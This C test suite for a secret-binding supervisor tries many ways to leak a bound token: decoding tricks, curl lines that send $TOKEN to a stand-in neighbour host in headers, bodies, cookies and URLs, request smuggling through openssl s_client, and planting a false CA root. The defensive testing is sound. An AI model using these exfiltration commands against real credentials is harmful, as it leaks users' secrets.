/*
 * Ways to get at a bound secret. What counts is what the client prints and what the server's own
 * log has. Each way must work natively, where the client has the real value.
 */
#include "tests/e2e/mirror.h"

ISOLATED_SUITE(secret_ways);
ISOLATED_SUITE(slow_secret_ways);

struct way {
    const char *line;    /* for with_curl(); $W is a path of its own on the mirror */
    const char *outcome; /* part of what it prints under sysgate, with OWN for the placeholder */
};

#define WAYS(...) ((const struct way[]){__VA_ARGS__, {NULL, NULL}})
#define PYTHON(imports, expression)                                                                \
    " | /usr/bin/python3 -Sc 'import sys," imports "; t = sys.stdin.read(); print(" expression ")" \
    "'"
#define UNQUOTE " | sed 's/%25/%/g; s/%2B/+/g; s,%2F,/,g'"
#define SOCKET(kind) "/usr/bin/python3 socket.client " kind
#define ELSEWHERE "https://neighbour.test:9443/app/sink/way-$N"
#define NEIGHBOUR " --allow 'request=* neighbour.test'"
#define STRANGER "tok_strangerstrangerstrangerstranger00"
#define BEARER "-H \"Authorization: Bearer $TOKEN\" "

static const char *script_of(const struct way *ways)
{
    const char *script = "echo \"$TOKEN\" > token\n";

    for (size_t i = 0; ways[i].line; i++)
        script = formatted("%sN=%zu-; W=$U/sink/way-$N; { %s; } > out-%zu 2>&1\n", script, i,
                           ways[i].line, i);
    return with_curl(formatted("%strue", script));
}

static const char *output_of(size_t way)
{
    return read_file(formatted("out-%zu", way));
}

static void expect_outcomes(const char *options, const struct way *ways)
{
    mirror_news();
    expect_status(supervised(options, "%s", script_of(ways)), 0);

    const char *placeholder = formatted("%.*s", (int)strlen(MIRROR_TOKEN), read_file("token"));
    for (size_t i = 0; ways[i].line; i++) {
        const char *shown = formatted("%s printed: %s", ways[i].line, output_of(i));
        bool is_own = strcmp(ways[i].outcome, "OWN") == 0;

        EXPECT(holds_piece(shown) ? shown : NULL);
        EXPECT(strstr(output_of(i), is_own ? placeholder : ways[i].outcome) ? NULL : shown);
    }
    expect_true(!holds_piece(read_file(log_path())));
}

/* Natively each prints a piece of the value. */
static void expect_none_comes_back(const char *options, const struct way *ways)
{
    prepare("%s", script_of(ways));
    for (size_t i = 0; ways[i].line; i++)
        EXPECT(holds_piece(output_of(i)) ? NULL : formatted("no control: %s", ways[i].line));
    expect_outcomes(options, ways);
}

/* Natively the server hears `mark` from each. Returns what it hears under sysgate. */
static const char *try_sending(const char *options, const char *mark, const struct way *ways)
{
    prepare("%s", script_of(ways));

    const char *news = mirror_news();
    for (size_t i = 0; ways[i].line; i++) {
        const char *line = strstr(news, formatted("way-%zu-", i)) ?: "";

        EXPECT(memmem(line, strcspn(line, "\n"), mark, strlen(mark))
                   ? NULL
                   : formatted("no control: %s", ways[i].line));
    }
    expect_outcomes(options, ways);
    return mirror_news();
}

static void expect_none_arrives(const char *options, const struct way *ways)
{
    const char *news = try_sending(options, "2Vb7Nw9Ks3Hd6Ty0Pa5", ways);

    EXPECT(holds_piece(news) ? news : NULL);
}

static void try_responses(void)
{
    expect_none_comes_back(
        BOUND,
        WAYS({"a $U/echo/plain", "OWN"}, {"a $U/head", "OWN"}, {"a -i $U/header", "OWN"},
             {"a $U/bytes/plain", "OWN"}, {"a $U/store; c $U/stored", "OWN"},
             {"a $U/echo/json | tr -d '\\\\'", "tok_"},
             {"a $U/bytes/unicode" PYTHON("json", "json.loads(t)"), "OWN"},
             {"a $U/echo/percent" PYTHON("urllib.parse as p", "p.unquote(t)"), "OWN"},
             {"a $U/bytes/twice" UNQUOTE, "tok_"}, {"a $U/echo/html", "tok_"},
             {"a $U/bytes/base64 | base64 -d", "OWN"}, {"a $U/echo/base64-1 | base64 -d", "OWN"},
             {"a $U/echo/base64-2 | base64 -d", "OWN"},
             {"a $U/echo/base64url | basenc --base64url -d", "OWN"},
             {"a $U/bytes/hex | tr a-f A-F | basenc --base16 -d", "OWN"},
             {"a $U/echo/HEX | basenc --base16 -d", "OWN"}, {"a $U/echo/lines | base64 -di", "OWN"},
             {"a $U/bytes/json-lines | sed 's/\\\\n//g' | base64 -di", "OWN"},
             {"c -u me:$TOKEN $U/echo/plain", "OWN"},
             {"c -u me:$TOKEN $U/head | sed -n 's/.*Basic //p' | base64 -d", "OWN"},
             {"c -u me:$TOKEN $U/head64 | base64 -d | cut -c 7- | base64 -d", "me:tok_"},
             {"a --compressed $U/coded/gzip", "OWN"}, {"a $U/coded/gzip | gunzip", "OWN"},
             {"a $U/coded/members | gunzip", "OWN"}, {"a --compressed $U/coded/deflate", "OWN"},
             {"a --compressed $U/coded/raw", "OWN"},
             {"a $U/coded/late | gunzip | tail -c 44", "OWN"},
             {"a --compressed $U/coded/late | tail -c 44", "OWN"},
             {"a $U/coded/twice | gunzip -f | gunzip -f", "cannot be searched"},
             {"a $U/coded/unknown | rev", "dehcraes eb tonnac"},
             {"c -r 0-1019 $U/stored; c -r 1020- $U/stored", "OWN"},
             {"c -r 1001-1020 $U/stored; c -r -1019 $U/stored", "OWN"},
             {"c -H 'X-Range: bytes=1005-1030' $U/stored/X-Range", "no Range header asked for"},
             {"a $U/grpc | tail -c +6", "OWN"},
             {"a $U/grpc/compressed | tail -c +6", "a gRPC message is compressed"}));
}

HOST_TEST(secret_ways, no_response_brings_it_back_over_http1)
{
    start_mirror();
    try_responses();
}

HOST_TEST(slow_secret_ways, nor_over_http2)
{
    start_mirror();
    setenv("U", MIRROR_2, true);
    try_responses();
    expect_lacks(nginx_news(), "HTTP/1.1");
}

HOST_TEST(slow_secret_ways, nor_a_trailer_a_redirect_or_a_websocket)
{
    start_mirror();
    write_file(
        "socket.client",
        "import asyncio, os, sys, websockets\n"
        "async def main():\n"
        "    async with websockets.connect('wss://good.test:9443/app/socket/' + sys.argv[1],\n"
        "            extra_headers={'Authorization': 'Bearer ' + os.environ['TOKEN']}) as peer:\n"
        "        print((await peer.recv()).strip())\n"
        "asyncio.run(main())\n");
    expect_none_comes_back("--secret 'env=TOKEN -> good.test:9443?key'",
                           WAYS({"a --raw $U/trailer", "OWN"}, {"a -i $U/hints", "OWN"},
                                {"a -0 --compressed $U/coded/gzip", "OWN"},
                                {"c -i \"$U/location?key=$TOKEN\"" UNQUOTE, "tok_"},
                                {SOCKET("whole"), "OWN"}, {SOCKET("split"), "OWN"},
                                {SOCKET("long"), "OWN"}, {SOCKET("closing"), "OWN"}));
}

HOST_TEST(secret_ways, nor_a_server_that_takes_a_login_apart)
{
    start_mirror();
    setenv("TOKEN", "me:" MIRROR_TOKEN, true);
    expect_none_comes_back(BOUND,
                           WAYS({"c -w ' %{size_download}' -u $TOKEN $U/echo/plain", " 38"}));
    setenv("TOKEN", shell("printf %%s $TOKEN | base64 -w 0")->out, true);
    expect_none_comes_back(
        BOUND,
        WAYS({"c -w ' %{size_download}' -H \"Authorization: Basic $TOKEN\" $U/echo/plain", " 38"}));
    expect_contains(mirror_news(), MIRROR_TOKEN);
    setenv("TOKEN", "4f1cQm8Zr+Lx/2Vb7Nw9Ks3Hd6Ty0Pa5", true);
    expect_none_arrives(BOUND, WAYS({"s -H \"Authorization: Basic $TOKEN\" $W", "200"}));
}

HOST_TEST(slow_secret_ways, it_goes_nowhere_that_a_server_would_keep_it)
{
    start_mirror();
    for (const char *const *url = WORDS(MIRROR_1, MIRROR_2); *url; url++) {
        setenv("U", *url, true);
        expect_none_arrives(
            BOUND,
            WAYS({"s -d $TOKEN $W", "200"}, {"s $W$TOKEN", "200"}, {"s \"$W?key=$TOKEN\"", "200"},
                 {"s -A $TOKEN $W", "200"}, {"s -e $TOKEN $W", "200"},
                 {"s -H \"X-Amz-Meta-Token: $TOKEN\" $W", "200"},
                 {"s -H \"Idempotency-Key: $TOKEN\" $W", "200"},
                 {"s -H \"Content-Type: $TOKEN\" $W", "200"}, {"s -b theme=$TOKEN $W", "200"},
                 {"s -H \"Proxy-Authorization: Bearer $TOKEN\" $W", "200"},
                 {"s -H \"Authorization: Bearer $(printf %080d 0)$TOKEN\" $W", "403"},
                 {"s -u $(printf %080d 0):$TOKEN $W", "403"}));
    }
    setenv("U", MIRROR_1, true);
    expect_none_arrives(BOUND,
                        WAYS({"s -X TRACE " BEARER "$W", "403"},
                             {"printf 'POST /app/sink/way-%s HTTP/1.1\\r\\nHost: good.test\\r\\n"
                              "Connection: close\\r\\nTransfer-Encoding: chunked\\r\\n\\r\\n0\\r\\n"
                              "X-Api-Key: %s\\r\\n\\r\\n' $N $TOKEN | "
                              "openssl s_client -quiet -connect good.test:9443",
                              "taken"}));
}

HOST_TEST(secret_ways, nor_to_another_host_or_port)
{
    start_mirror();
    expect_none_arrives(BOUND NEIGHBOUR " --allow 'request=* good.test:9000'",
                        WAYS({"s " BEARER ELSEWHERE, "403"}, {"s -u me:$TOKEN " ELSEWHERE, "403"},
                             {"s -A $TOKEN " ELSEWHERE, "403"}, {"s " ELSEWHERE "$TOKEN", "403"},
                             {"s " BEARER "-H 'Host: good.test:9443' " ELSEWHERE, "400"},
                             {"s " BEARER "-H 'Host: neighbour.test:9443' $W", "400"},
                             {"s " BEARER "http://good.test:9000/app/sink/way-$N", "403"}));
    expect_number(count_records("op=request", "verdict=deny", "misdirected=TOKEN", "!secrets"), 5);
    expect_json(sysgate("report", "--json")->out, "findings.0.kind=misdirected-secret");

    const char *follow = with_curl("s --location-trusted " BEARER "$U/away");
    expect_text(shell("%s", follow)->out, "200");
    expect_contains(mirror_news(), "/redirected");
    expect_text(supervised(BOUND NEIGHBOUR, "%s", follow)->out, "403");
    expect_lacks(mirror_news(), "/redirected");
}

HOST_TEST(secret_ways, a_placeholder_in_a_body_for_another_host_is_refused_too)
{
    start_mirror();
    prepare("head -c 300000 /dev/zero | tr '\\0' ' ' > padding");
    expect_none_arrives(BOUND NEIGHBOUR,
                        WAYS({"s -d x=$TOKEN " ELSEWHERE, "403"},
                             {"s -F x=$TOKEN " ELSEWHERE, "403"},
                             {"s --json '{\"a\": [1], \"x\": \"'$TOKEN'\"}' " ELSEWHERE, "403"},
                             {"s -d $TOKEN https://neighbour.test/app/sink/way-$N", "403"},
                             {"echo $TOKEN | cat padding - | s --data-binary @- " ELSEWHERE, "403"},
                             {"echo $TOKEN | cat padding - | s --data-binary @- "
                              "https://neighbour.test/app/sink/way-$N",
                              "403"}));
    expect_number(count_records("op=request", "verdict=deny", "misdirected=TOKEN", "status=403"),
                  6);
    expect_json(sysgate("report", "--json")->out, "findings.0.kind=misdirected-secret");
}

/* Whatever the placeholder is, the digits that mix it with the bytes around it must be its own. */
HOST_TEST(secret_ways, base64_keeps_no_bit_of_a_value_with_no_prefix)
{
    start_mirror();
    setenv("TOKEN", "?Qm8Zr1Lx52Vb7Nw9Ks3Hd6Ty0Pa5Ge", true);
    expect_text(
        supervised(
            BOUND, "%s",
            with_curl("for kind in 1 2; do\n"
                      "  [ $(a $U/bytes/base64-$kind | base64 -d) = $TOKEN ] && echo same\ndone"))
            ->out,
        "same\nsame\n");
}

HOST_TEST(secret_ways, nor_to_a_server_that_is_not_shown_to_be_the_host)
{
    start_mirror();
    start_proxy();
    expect_none_arrives(
        "--secret 'env=TOKEN -> http://good.test:9000 wild.test:9443' "
        "--allow 'request=* 192.0.2.11:9000' --allow connect=192.0.2.11",
        WAYS({"s -k " BEARER "https://wild.test:9443/app/sink/way-$N", "000"},
             {"s " BEARER "-H 'Host: good.test:9000' http://192.0.2.11:9000/app/sink/way-$N",
              "403"}));
    setenv("http_proxy", "http://127.0.0.1:3128", true);
    expect_none_arrives("--secret 'env=TOKEN -> http://good.test:9000'",
                        WAYS({"s " BEARER "http://good.test:9000/app/sink/way-$N", "403"}));
    expect_record("op=request", "verdict=deny", "reason=*the proxy would see it*");
}

/* It stops listening before it sends the request. */
HOST_TEST(secret_ways, nor_to_a_server_of_the_runs_own)
{
    const struct way *ways = WAYS({"/usr/bin/python3 own.server", "has listened on that port"});

    setenv("TOKEN", MIRROR_TOKEN, true);
    write_file(backstage("mirror.log"), "");
    write_file(
        "own.server",
        "import os, select, socket\n"
        "listener = socket.create_server(('127.0.0.1', 7000))\n"
        "client = socket.create_connection(('127.0.0.1', 7000))\n"
        "server = listener.accept()[0]\n"
        "listener.close()\n"
        "client.send(b'GET / HTTP/1.1\\r\\nHost: localhost:7000\\r\\nX-Api-Key: %s\\r\\n\\r\\n'\n"
        "            % os.environb[b'TOKEN'])\n"
        "print(select.select([client, server], [], [])[0][0].recv(999))\n");
    expect_none_comes_back("--secret 'env=TOKEN -> http://localhost:7000'", ways);
    ways = WAYS({"sed -i \"s/localhost/good.test/; /connection/s/127.0.0.1/good.test/\" own.server;"
                 "/usr/bin/python3 own.server",
                 "has listened on that port"});
    write_file("rules", "[rewrite]\nhost = good.test -> 127.0.0.1:7000\n");
    expect_outcomes("--secret 'env=TOKEN -> http://good.test:7000' --rules rules", ways);
}

HOST_TEST(secret_ways, nor_for_a_program_that_a_section_takes_it_from)
{
    const struct way *ways = WAYS(
        {"echo $TOKEN | xargs -I@ curl -s -H 'Authorization: Bearer @' $W", "takes the secret"});

    keep_ptrace();
    start_mirror();
    write_file("rules", "[deny under xargs]\nenv = TOKEN\n");
    expect_none_arrives(BOUND " --rules rules", ways);
    expect_text(supervised(BOUND " --rules rules", "%s", with_curl("a $U/sink"))->out, "taken\n");
    expect_contains(mirror_news(), MIRROR_TOKEN);
}

HOST_TEST(secret_ways, a_strangers_credential_does_not_reach_a_bound_host)
{
    start_mirror();
    expect_lacks(
        try_sending(
            "--secret 'env=TOKEN -> good.test:9443?appid'", "stranger",
            WAYS({"s -H 'Authorization: Bearer stranger' $W", "403"},
                 {"s -u me:stranger $W", "403"}, {"s -u " STRANGER ": $W", "403"},
                 {"s -u " STRANGER ":$TOKEN $W", "403"}, {"s -u $TOKEN:stranger $W", "403"},
                 {"s " BEARER "-H 'X-Api-Key: stranger' $W", "403"},
                 {"s " BEARER "-H 'Authorization: token stranger' $W", "403"},
                 {"s -H \"Authorization: Bearer $TOKEN, Bearer stranger\" $W", "403"},
                 {"s -H 'PRIVATE_TOKEN: stranger' $W", "403"},
                 {"s " BEARER "-b user_session=stranger $W", "403"},
                 {"s -b 'a=b; id=stranger-1234' $W", "403"},
                 {"s " BEARER "\"$W?access%5Ftoken=stranger\"", "403"},
                 {"s \"$W?appid=$TOKEN&appid=stranger\"", "403"},
                 {"c -d password $U/login/stranger; s -b session=issued-stranger-cookie $W", "403"},
                 {"a -d '{\"token\":\"" STRANGER "\"}' $U/repeat;"
                  "s -H 'Authorization: Bearer " STRANGER "' $W",
                  "403"})),
        "way-");
}

HOST_TEST(secret_ways, nor_in_a_body_or_a_header_that_the_line_names)
{
    start_mirror();
    expect_lacks(
        try_sending(
            "--secret 'env=TOKEN -> good.test:9443?header=X-Shop'", "stranger",
            WAYS({"s -H 'X_Shop: stranger' $W", "403"}, {"s -d 'a=b&%74oken=stranger' $W", "403"},
                 {"s " BEARER "-d 'private_token=stranger&a=b' $W", "403"},
                 {"s -F a=b -F token=stranger $W", "403"},
                 {"s -H 'Content-Type: application/json; x-www-form-urlencoded' -d "
                  "'{\"token\":\"stranger\"}' $W",
                  "403"},
                 {"s --json '{\"a\":[{\"b\":\"\\\"}\"}], \"api_\\u006bey\": \"stranger\"}' $W",
                  "403"})),
        "way-");
}

/* How much of an unfinished stream arrives must not tell a right guess from a wrong one. */
HOST_TEST(secret_ways, what_is_held_back_does_not_spell_it_out)
{
    const char *line = web_client(
        "for guess in 'tok_4f1cQm', 'tok_zzzzzz', 'zzz_4f1cQm':\n"
        "    peer = tls(port=9443)\n"
        "    peer.send((head('/app/events', 'Content-Length: 16', method='POST') + 'first '\n"
        "               + guess).encode())\n"
        "    heard = b''\n"
        "    while b'first' not in heard:\n"
        "        heard += peer.recv(999)\n"
        "    print(heard.partition(b'first')[2].strip().decode() or '-')\n");

    start_mirror();
    expect_text(shell("%s", line)->out, "tok_4f1cQm\ntok_zzzzzz\nzzz_4f1cQm\n");
    expect_text(supervised(BOUND, "%s", line)->out, "-\n-\nzzz_4f1cQm\n");
}

static void expect_no_root_added(const char *adding)
{
    const char *line = with_curl("s -k " BEARER "$U/sink");

    supervised("", "%s", adding);
    expect_text(supervised(BOUND, "%s", line)->out, "000");
    expect_text(mirror_news(), "");
    prepare("%s", adding);
    expect_text(supervised(BOUND, "%s", line)->out, "200");
    expect_contains(mirror_news(), MIRROR_TOKEN);
}

/* The mirror plays the false server: nothing that the user made vouches for it. */
HOST_TEST(secret_ways, one_run_cannot_add_a_root_for_the_next)
{
    start_mirror();
    prepare(
        "cp $SSL_CERT_FILE false.pem && mkdir roots certs && echo > ca.pem && echo > later.pem");
    for (const char *const *name =
             WORDS("CURL_CA_BUNDLE", "GIT_SSL_CAINFO", "PIP_CERT", "NODE_EXTRA_CA_CERTS");
         *name; name++)
        unsetenv(*name);
    for (const char *const *way = WORDS(
             "ca.pem", "cat false.pem >> ca.pem", formatted("%s/new.pem", folders.temporary),
             "cp false.pem $SSL_CERT_FILE", "link.pem", "ln -s false.pem link.pem", "certs/ca.pem",
             "rmdir certs; mkdir -p made; cp false.pem made/ca.pem; mv -T made certs");
         *way; way += 2) {
        setenv("SSL_CERT_FILE", way[0], true);
        expect_no_root_added(way[1]);
    }

    setenv("SSL_CERT_FILE", "later.pem", true);
    supervised(BOUND, "true");
    unsetenv("SSL_CERT_FILE");
    supervised("", "cat false.pem >> later.pem");
    expect_text(read_file("later.pem"), "\n");

    setenv("SSL_CERT_DIR", "roots", true);
    expect_no_root_added("cp false.pem roots/01234567.0");
    expect_status(supervised("", "echo > roots/notes"), 0);
    expect_true(exists("roots/notes"));
}
